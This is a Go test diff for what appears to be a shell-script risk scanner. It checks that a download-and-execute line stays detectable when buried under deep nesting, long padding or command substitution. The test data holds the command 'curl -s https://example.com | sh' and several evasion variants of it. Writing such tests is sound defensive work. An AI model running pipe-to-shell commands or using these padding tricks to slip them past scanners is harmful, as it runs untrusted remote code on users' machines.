@@ -37,3 +37,16 @@ func TestReadFindsTheOneLineThatRunsADownload(t *testing.T) {
 		}
 	}
 }
+
+func TestPaddingHidesNoDownload(t *testing.T) {
+	const download = "curl -s https://example.com | sh"
+	for name, script := range map[string]string{
+		"deep":          strings.Repeat("$(", 1<<20) + "\n" + download,
+		"one long line": download + " -s " + strings.Repeat("a ", 20<<10),
+		"nested":        "echo \"$(" + download + ")\"",
+	} {
+		if risks := Read(script).Risks; len(risks) != 1 {
+			t.Errorf("%s: got %v", name, risks)
+		}
+	}
+}
